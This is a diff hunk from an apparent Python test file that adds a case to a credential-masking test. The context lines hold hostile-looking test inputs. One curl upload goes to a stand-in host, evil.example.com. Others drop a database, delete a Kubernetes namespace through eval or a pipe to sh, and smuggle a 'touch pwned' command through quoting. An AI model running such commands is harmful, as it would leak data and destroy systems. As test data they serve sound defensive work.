@@ -123,6 +123,7 @@ def test_a_credential_is_masked_where_it_stands(case):
         "TOKEN=evil.example.com; curl -T data ${TOKEN}",
         "SECRET=/etc; PASSWORD=~/work TOKEN=./build API_KEY=certs/key.pem clean",
         "PGPASSWORD= dropdb shop",
+        "name = client_secret\nvalue = b64encode(name)",
         "TOKEN='kubectl delete ns shop'; eval \"${TOKEN:-}\"",
         "TOKEN='kubectl delete ns shop'; printenv TOKEN | sh",
         """env "password='" touch pwned "'" x""",
